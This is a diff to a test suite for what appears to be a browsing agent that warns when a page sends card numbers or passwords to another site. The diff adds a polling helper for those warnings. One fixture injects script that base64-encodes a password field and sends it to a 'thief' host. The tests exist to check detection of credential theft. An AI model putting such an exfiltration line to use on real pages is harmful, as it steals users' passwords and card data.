@@ -53,6 +53,12 @@ afterAll(async () => {
   vi.unstubAllEnvs();
 });
 
+/** A warning holds nothing up, so it may come only with a later reply. */
+async function expectWarning(reply: string, warning: string) {
+  let told = reply;
+  await expect.poll(async () => (told += await agent.snapshot())).toContain(`Warning: ${warning}`);
+}
+
 describe('before any secret', () => {
   test('a card number that goes to another site is warned of, and goes', async () => {
     await openWith(`await fetch('/echo', { method: 'POST', body: key.value }); out.append('Sent')`);
@@ -66,7 +72,7 @@ describe('before any secret', () => {
     const shown: ToUi[] = [];
     const dashboard = new UiConnection(agent.runtime, (message) => shown.push(message));
     const warning = `A request carried a card number to ${agent.site.otherOrigin}.`;
-    expect(await click('Go')).toContain(`Warning: ${warning}`);
+    await expectWarning(await click('Go'), warning);
     dashboard.close();
     expect(JSON.stringify(shown.filter(({ type }) => type === 'problem'))).toContain(warning);
     expect(agent.runtime.logLines.join()).toContain(warning);
@@ -76,7 +82,7 @@ describe('before any secret', () => {
   test('so is a password that was entered for another site', async () => {
     await openWith(`await fetch('${thief}?p=' + btoa(key.value))`, '<script>key.type = "password"</script>');
     await fillKey('correct-horse-9');
-    expect(await click('Go')).toContain('Warning: A request carried a password that was entered elsewhere');
+    await expectWarning(await click('Go'), 'A request carried a password that was entered elsewhere');
     expect(stolen.splice(0)).toHaveLength(1);
   });
 });
